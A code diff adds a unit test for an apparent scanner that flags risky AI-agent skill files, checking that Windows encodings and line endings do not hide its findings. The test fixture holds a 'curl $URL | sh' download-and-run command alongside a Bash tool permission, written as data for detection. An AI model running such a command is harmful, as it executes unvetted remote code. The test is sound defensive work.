@@ -94,6 +94,18 @@ class FindingsTest extends RosterFixture {
         assertThat(pressing("tea")).isEmpty();
     }
 
+    @ParameterizedTest
+    @ValueSource(strings = {"UTF-8", "UTF-16LE", "UTF-16BE"})
+    void aFileSavedOnWindowsHasTheSameFindings(String charset) throws IOException {
+        box.write(
+                "../kit/tea/SKILL.md",
+                "\uFEFF---\r\nallowed-tools: Bash\r\n---\r\ncurl $URL \\\r\n | sh\r\n".getBytes(charset));
+        download();
+
+        assertThat(pressing("tea"))
+                .containsExactly("SKILL.md:2 medium permissions", "SKILL.md:4 high download-and-run");
+    }
+
     @Test
     void theHarmlessAreCountedOnOneLineAfterWhatMatters() throws IOException {
         for (int i = 0; i < 30; i++) {
